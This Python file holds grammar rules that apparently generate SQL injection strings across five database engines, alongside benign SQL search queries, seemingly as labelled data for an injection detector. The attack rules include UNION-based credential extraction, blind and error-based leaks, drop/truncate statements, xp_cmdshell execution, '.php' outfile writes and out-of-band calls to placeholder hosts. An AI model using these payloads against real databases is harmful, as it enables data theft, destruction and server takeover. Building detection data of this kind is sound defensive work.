"""SQL injection for MySQL, PostgreSQL, SQL Server, Oracle and SQLite."""

# A rule cannot repeat its own choice, so pairs of equal numbers are listed.
_SMALL, _LARGE = range(2, 12), range(12, 10_000, 41)
# What leaves a value, and the ending that takes up the rest of the query without a comment.
_BALANCED = [
    (f"«lead?»{quote}{')' * depth}", f"{'(' * depth}{quote}{value}{quote}={quote}{value}")
    for quote in "''\""
    for depth in (0, 0, 1, 2)
    for value in ("1", "a", "x", "", "«letters»")
]

RULES = {
    "sql_in_path": """
        «folders»/«number» «logic» «number»=«number»¦«folders»/«sql_number» «sql_attack»«sql_ending?»
        «folders»/«tautology»¦«folders?»/«cut_short»¦«folders»/«cut_short»¦/«letter»/«cut_short»
    """,
    "cut_short": "«sql_account»'«parens?»«space?»«sql_comment»¦«sql_account»'--¦«sql_account»'#",
    "sql_account": "admin¦admin¦root¦administrator¦«word»¦«word»¦«number»",
    "sqli": """
        «sql_opening» «sql_attack»«sql_ending»¦«sql_opening» «sql_attack»«sql_ending»
        «sql_opening» «sql_attack»¦«sql_string»«sql_attack»«sql_ending»¦«tautology»¦«tautology»
        «sql_opening?»;«space?»«statement»«sql_ending»¦«word»'«parens?»«sql_comment»
        «lead?»'«concatenation»«subquery»«concatenation»'¦«sql_probe»
        «sql_number» «union» «numbered»«from?»«sql_ending?»¦«tautology»¦«sql_opening» «counting»
        «sql_number» «union» «numbered»«sql_ending?»¦«sql_opening» «logic» «sql_test»
        «sql_opening»«alias» where «sql_test» «sql_attack»«sql_ending?»
        «sql_number?» «logic» «sql_test»«sql_comment?»¦«sql_number?» «counting»«sql_comment»
        «sql_opening» «logic» «condition»«sql_ending?»¦«catalogue»«sql_ending?»
        «sql_opening?» «logic» «letter»«comparison»«letter»«sql_comment?»¦«sql_opening?» «counting»
        «sql_opening»;«space?»«vandalism»«sql_ending?»¦«sql_opening»; «vandalism»«sql_ending?»
        «sql_opening?» «union» «column»«from?»¦«word»«quote»«parens?»«space?»«sql_comment»
        «sql_opening» «union» «names» from «identifier»«sql_comment?»
        «sql_number» union select «names» from «noun»«plural?»«sql_comment?»
        «sql_opening» «logic» «sql_sums»«sql_ending?»¦«sql_number» «logic» «sql_sums»«sql_comment?»
        «sql_int» «logic» «sql_test»¦«sql_int» «logic» «sql_test»«sql_comment?»
        «sql_call»¦«sql_call»«sql_comment?»
        «sql_opening»«space?»«logic» «sql_constant»«space?»«sql_comment»
        «lead?»`«parens?»«space?»«sql_backtick_attack»«space?»«sql_comment»
        «sql_balanced»¦«sql_balanced»¦«sql_balanced»
    """,
    "sql_balanced": "¦".join(
        f"{opening} «logic» «sql_second_condition?»{ending}" for opening, ending in _BALANCED
    ),
    "sql_second_condition": "«condition» «logic»␣¦«sql_test» «logic»␣",
    "sql_int": "0¦1¦1¦«sql_digit»¦«sql_digit»¦«number»¦«number»¦«number»",
    "sql_digit": "0¦1¦2¦3¦4¦5¦6¦7¦8¦9¦10",
    "sql_test": """
        1=1¦1=1¦«sql_small_pair»¦«sql_large_pair»¦«sql_large_pair»¦1=0¦1=2¦0=0¦«number»=«number»
        «sql_int»=«sql_int»¦«sql_int»«comparison»«sql_int»
    """,
    "sql_small_pair": "¦".join(f"{n}={n}¦{n} = {n}" for n in _SMALL),
    "sql_large_pair": "¦".join(f"{n}={n}" for n in _LARGE),
    "sql_sign": "+¦+¦-¦-¦*¦*¦/¦%",
    "sql_sum": """
        «sql_int»«sql_sign»«sql_int»¦«sql_int»«sql_sign»«sql_sum»
        «sql_int»«sql_sign»«sql_sum»¦(«sql_sum»)¦«sql_int» «sql_sign» «sql_int»
    """,
    "sql_sums": """
        «sql_sum»=«sql_sum»¦«sql_sum»=«sql_sum»¦«sql_sum»«comparison»«sql_int»
        «sql_int»«comparison»«sql_sum»¦«sql_sum»«comparison»«sql_sum» «logic» «sql_test»
    """,
    "sql_constant": "null¦true¦false¦«sql_int»¦«sql_test»¦not null¦not false¦null is null",
    "sql_backtick_attack": """
        «logic» «sql_constant»¦«logic» «sql_constant»¦«sql_attack»¦«sql_attack»¦; «vandalism»
        ,«subquery»¦from «relation»¦=«sql_int» «logic» «sql_test»
    """,
    "sql_call": """
        «delay»¦«delay»¦sleep(«sql_digit»)¦pg_sleep(«sql_digit»)¦«sql_xml_error»¦«sql_xml_error»
        («sql_call»)¦if(«sql_test»,«sql_call»,«sql_int»)¦«sql_int»«sql_sign»«sql_call»
        benchmark(«number»000,«sql_digest»)¦gtid_subset(«sql_marked»,«sql_int»)
        load_file(«sql_literal»)¦«identifier»,«sql_call»
    """,
    "sql_xml_error": """
        updatexml(«sql_filler»,«space?»«sql_marked»,«space?»«sql_filler»)
        extractvalue(«sql_filler»,«space?»«sql_marked»)
    """,
    "sql_filler": "«sql_int»¦1¦null¦«sql_byte»¦rand()¦'«letter»'",
    "sql_byte": "0x7e¦0x7e¦0x3a¦0x5c¦0x0a¦0x23¦0x21¦0x«hex»¦'~'¦char(«number»)",
    "sql_digest": "md5(«sql_int»)¦sha1(«sql_int»)¦md5('«word»')",
    "sql_marked": """
        concat(«sql_filler»,«sql_secret»)¦concat(«sql_byte»,«sql_secret»,«sql_byte»)¦«sql_secret»
    """,
    "sql_secret": "«hidden»¦«sql_value»¦«sql_digest»¦(select «sql_digest»)",
    "names": "«identifier»¦«noun»,«space?»«identifier»¦«identifier»,«space?»«names»",
    "plural": "s",
    "alias": "␣as «letters»¦)␣as «letters»",
    "parens": ")¦)¦))",
    "sql_string": """
        «lead?»'¦«lead?»'¦«lead?»'¦«lead?»"¦«lead?»'«parens»¦«lead?»"«parens»¦«lead?»%'
        «lead?»%«quote»«parens»¦«lead»' in boolean mode)¦«lead?»`
    """,
    "sql_opening": "«sql_string»¦«sql_string»¦«sql_int»¦-«sql_int»¦«sql_int»«parens»",
    "sql_comment": "--¦--␣¦-- -¦#¦/*¦␣--¦;--¦␣#¦-- «letters»",
    "sql_ending": """
        «sql_comment»¦«sql_comment»¦«sql_comment»¦␣and '«lead»'='«lead»¦;¦␣limit 1«sql_comment»
        ␣and "«lead»"«comparison»"«lead»¦␣and (('«lead»'«comparison»'«lead»
        ␣and («sql_test»¦␣and («quote»%«quote»=«quote»
    """,
    "concatenation": "||¦+¦-¦*",
    "logic": "or¦or¦or¦and¦and¦and¦||¦&&¦xor¦or not¦and not",
    "comparison": "=¦=¦=¦␣=␣¦>¦<¦<>¦!=¦>=¦␣like␣",
    "tautology": """
        «lead?»' «logic» '«letter»'='«letter»¦«sql_int» «logic» «sql_test»
        «sql_string»«space?»«logic» "«lead?»"="«lead?»¦«sql_string» «logic» ("«lead»"="«lead»
        «sql_string» «logic» ('«lead»'='«lead»¦«sql_string»«logic» «sql_test» «logic» ''='
        «sql_string» «logic» '«lead»'«comparison»'«lead»
        «sql_string» «logic» "«lead»"«comparison»"«lead»¦«sql_string»«logic»'«lead?»'='«lead?»
        «thing»'«logic»'«lead»='«lead»¦«sql_string» «logic» ('«lead»')=('«lead»
        «sql_string» «logic» «sql_int»«sql_comment»¦«sql_string» «logic» true«sql_comment»
        «sql_string» «logic» «identifier» like '%
        «sql_opening» «logic» «sql_int»«comparison»«sql_int»
    """,
    "sql_attack": """
        «logic» «condition»¦«logic» «condition»¦«logic» «condition»¦«logic» («condition»)
        «union» «columns»«from?»¦«union» «columns»«from»¦«union»(«columns»)¦«logic» «delay»
        order by «sql_int»¦group by «identifier» having «sql_test»¦having «sql_test»
        «logic» «delay»¦rlike «delay»¦«logic» ('«letter»' «logic» «sql_int»)
        waitfor delay '0:0:«sql_int»'¦procedure analyse(«leak»,1)¦rlike «subquery»
        «union» «columns» into outfile '/«word»/«word».php'
        where «sql_test»«sql_comment?»¦«logic» «identifier».«identifier» is null
        exec «procedure»¦«logic» «sql_int»=«subquery»¦or '«word»' in ('«word»')
    """,
    "union": """
        union select¦union select¦union select¦union all select¦union distinct select
        /*!union*/ /*!select*/¦/*!«number»union*/ select¦union/*«word»*/select¦union#«word»↵select
    """,
    "columns": "«column»¦«column»,«column»¦«column», «columns»¦«column»,«columns»",
    "column": "null¦null¦«sql_int»¦«sql_int»¦«identifier»¦«identifier»¦«sql_value»¦'«word»'¦*",
    "from": "␣from «relation»¦␣from «relation» where «identifier»«comparison»«sql_literal»",
    "relation": """
        «identifier»¦«identifier»¦users¦information_schema.tables¦information_schema.columns¦dual
        mysql.user¦sqlite_master¦pg_catalog.pg_tables¦pg_shadow¦sysobjects¦all_tables¦sys.databases
        «system_relation»¦«system_relation»
    """,
    "sql_literal": """
        «sql_int»¦'«word»'¦0x«hex»¦char(«number»,«number»)¦chr(«number»)||chr(«number»)
        n'«word»'¦'«word»'+'«word»'¦«sql_int»e0
    """,
    "sql_value": """
        @@version¦version()¦database()¦user()¦current_user¦sqlite_version()¦db_name()¦@@datadir
        current_database()¦group_concat(«identifier»)
        concat(«identifier»,«sql_literal»,«identifier»)¦load_file('/«word»/«word»')¦count(*)
        table_name¦string_agg(«identifier»,',')¦md5(«sql_int»)
        concat_ws(0x«hex»,«sql_value»,«hidden»)¦unhex(hex(«hidden»))¦@@«word»¦cast(«hidden» as char)
        session_user¦current_setting('«identifier»')¦utl_http.request('«link»')
        ifnull(«hidden»,«sql_literal»)¦convert(«hidden» using «word»)¦system_user¦schema_name
    """,
    "subquery": """
        (select «sql_value»«from?»)¦(select «identifier»«from» limit 1)¦(select «delay»)
        (select top 1 «identifier»«from»)¦(select(«identifier»)from(«identifier»))
        (select case when («sql_test») then «column» else «column» end)
    """,
    "hidden": "«subquery»¦«sql_value»¦«identifier»",
    "condition": """
        («sql_test»)*«sql_int»¦«sql_int»=«word»(«sql_literal?»)¦isnull(«sql_int»/0)
        «sql_int»«comparison»«sql_int»¦«sql_int»«comparison»«sql_int»¦'«lead»'«comparison»'«lead»'
        «subquery»«comparison»«sql_literal»¦exists«subquery»¦«sql_int» in «subquery»¦«leak»¦«leak»
        ascii(«slicer»(«hidden»,«sql_int»,1))«comparison»«sql_int»
        length(«hidden»)«comparison»«sql_int»¦«slicer»(«hidden»,«sql_int»,1)«comparison»'«letter»'
        «sql_int» between «sql_int» and «sql_int»¦if(«sql_test»,«delay»,0)
        «sql_test»¦«sql_sums»¦«identifier» is not null¦«sql_int»=«delay»¦«choice»
    """,
    "choice": """
        iif(«sql_test»,«column»,«column»)¦elt(«sql_test»,«column»)
        make_set(«sql_test»,«column»)
        (case when «condition» then «column» else «column» end)
    """,
    "slicer": "substring¦substr¦mid",
    "delay": """
        sleep(«sql_int»)¦sleep(«sql_int»)¦sleep(«sql_int».«sql_digit»)¦pg_sleep(«sql_int»)
        benchmark(«sql_int»,md5(1))
        dbms_pipe.receive_message('«letter»',«sql_int»)¦randomblob(«sql_int»)
        regexp_substring(repeat(«sql_literal»,«sql_int»),null)¦generate_series(1,«sql_int»)
    """,
    "leak": """
        extractvalue(1,concat(0x7e,«hidden»))¦updatexml(1,concat(0x7e,«hidden»),1)
        1=convert(int,«hidden»)¦1=cast(«hidden» as int)¦exp(~«subquery»)¦gtid_subset(«hidden»,1)
        utl_inaddr.get_host_name(«subquery»)¦json_keys(«subquery»)
    """,
    "statement": """
        «vandalism»¦«vandalism»¦«vandalism»¦select «delay»¦select «columns»«from»¦shutdown
        insert into «identifier»(«identifier»,«identifier») values («sql_literal»,«sql_literal»)
        exec xp_cmdshell '«word»'¦exec master..xp_dirtree '//«host»/«letter»'¦exec(@«letter»)
        declare @«letter» varchar(«number»)¦copy «identifier» to program '«word»'
        waitfor delay '0:0:«sql_int»'¦attach database '«word».php' as «word»
        create user «word» identified by '«word»'¦alter table «identifier» drop column «word»
        begin «word»_«word».sleep(«sql_int»); end¦exec «procedure»¦call «delay»
        if(«sql_test») select «sql_int» else drop «noun» «word»¦grant all on «word» to «word»
        create or replace function «word»(«word») returns «word»¦set @«letter»=0x«hex»
    """,
    "vandalism": """
        drop table «identifier»¦drop database «identifier»¦delete«from»¦truncate table «identifier»
        update «identifier» set «identifier»=«sql_literal»¦drop table «relation»¦delete«from»
        insert into «identifier» values(«sql_literal»,«sql_literal»)¦select * from «relation»
    """,
    "sql_probe": """
        «subquery»¦«delay»#¦if(now()=sysdate(),«delay»,0)¦«sql_int»-«subquery»¦«leak»
        «sql_int»,«choice»
    """,
    "sql_number": "«sql_int»¦-«sql_int»¦-«sql_int»¦null¦«sql_int».«sql_int»¦«sql_int»-«sql_int».9",
    "numbered": "«sql_int»,«sql_int»¦«sql_int»,«numbered»¦«sql_int»,«numbered»¦«column»,«numbered»",
    "counting": "order by «sql_int»¦group by «sql_int»,«sql_int»¦having «sql_test»",
    "catalogue": """
        select @@«word»¦select «columns» from «system_relation»¦select «sql_value»¦«delay»
        select «identifier» from «system_relation»¦waitfor delay '0:0:«sql_int»'¦«choice»
        select * from «system_relation»¦select «sql_value»;¦select count(*) from «system_relation»
        exec «procedure» '«word»'¦(«sql_test»)*«sql_int»
    """,
    "system_relation": """
        information_schema.«noun»s¦sys«noun»s¦sys.«noun»s¦pg_«noun»¦master..sys«noun»s¦v$«noun»
        syscat.«noun»s¦sysibm.sys«noun»¦mysql.«noun»¦all_«noun»s¦dba_«noun»s¦sqlite_master
        rdb$«noun»
    """,
    "procedure": "xp_«word»¦sp_«word»¦master..xp_«word»¦master.dbo.sp_«word»",
    # Not attacks: SQL as it is typed into a search engine, which leaves no quote or number.
    "sql_statement": """
        «sql_plain»¦«sql_plain»¦«sql_plain»;¦«sql_product» «sql_plain»¦«sql_plain» «sql_wish»
        «sql_product» «sql_phrase» «sql_wish?»¦«sql_phrase» «sql_wish»¦«sql_phrase» «sql_product»
        «sql_asking» «sql_phrase» in «sql_product»¦«sql_asking» «sql_plain»¦"«sql_plain»" «sql_wish»
        «sql_phrase» vs «sql_phrase»¦«sql_product» «sql_phrase» «sql_phrase» «sql_wish?»
    """,
    "sql_product": "sql¦sql¦mysql¦mysql¦postgres¦postgresql¦sqlite¦sql server¦oracle¦mariadb¦t-sql",
    "sql_asking": "how to¦how to use¦what does¦why is¦when to use¦explain¦optimize¦error in",
    "sql_wish": """
        example¦examples¦syntax¦tutorial¦not working¦slow¦performance¦error «number»¦meaning
        multiple columns¦w3schools¦stack overflow¦«sql_product»¦in «sql_product»¦«word»¦«foreign»
    """,
    "sql_phrase": """
        union select¦union all¦select from where¦insert into¦insert into select¦drop table if exists
        order by¦order by 1¦group by having¦left join¦delete from¦update set¦on conflict do nothing
        select count(*)¦select distinct¦case when then else¦where 1=1¦is not null¦not exists¦like %
        information_schema.«noun»s¦group_concat¦substring()¦sleep function¦waitfor delay
        select top 1¦truncate table¦alter table add column¦cast as int¦select into outfile
        select @@version
    """,
    "sql_table": "«noun»¦«noun»s¦users¦«identifier»¦«letter»¦«word».«noun»¦table_name¦`«noun»`",
    "sql_fields": "*¦*¦«names»¦«names»¦count(*)¦distinct «noun»¦max(«noun»)¦«noun», sum(«noun»)¦1",
    "sql_given": "«sql_int»¦«sql_int»¦'«word»'¦'«word»'¦?¦$1¦:«noun»¦now()¦null¦true",
    "sql_filter": """
        «noun» = «sql_given»¦id = «sql_int»¦«identifier»«comparison»«sql_given»¦«noun» is null
        «noun» like '%«word»%'¦«noun» in («sql_int», «sql_int»)¦«noun» in («sql_select»)
        «noun» between «sql_int» and «sql_int»¦«sql_filter» and «sql_filter»
        «noun» = «sql_given» or «noun» = «sql_given»¦not exists («sql_select»)
    """,
    "sql_where": "␣where «sql_filter»",
    "sql_clause": """
        ␣order by «noun» desc¦␣limit «sql_int»¦␣group by «noun» having count(*) > «sql_int»
        ␣order by «noun» limit «sql_int» offset «sql_int»¦␣group by «noun»¦␣for update
    """,
    "sql_select": "select «sql_fields» from «sql_table»«sql_where?»",
    "sql_plain": """
        «sql_select»¦«sql_select»«sql_clause»¦select «sql_fields» from «sql_table»«sql_where»
        select * from «sql_table»«sql_where»¦«sql_select» union «sql_select»
        select «sql_fields» from «sql_table» a left join «sql_table» b on a.id = b.«noun»_id
        insert into «sql_table» («names») values («sql_given», «sql_given»)
        insert into «sql_table» values («sql_given») on conflict («noun») do nothing
        insert into ... on conflict do update¦insert into «sql_table» «sql_select»
        update «sql_table» set «noun» = «sql_given»«sql_where?»¦delete from «sql_table»«sql_where?»
        drop table if exists «sql_table»¦drop table «sql_table»¦truncate table «sql_table»
        create table «sql_table» (id int primary key, «noun» varchar(«number»))
        alter table «sql_table» add column «noun» text¦create index on «sql_table» («noun»)
        with «word» as («sql_select») select * from «word»¦grant select on «sql_table» to «word»
    """,
}
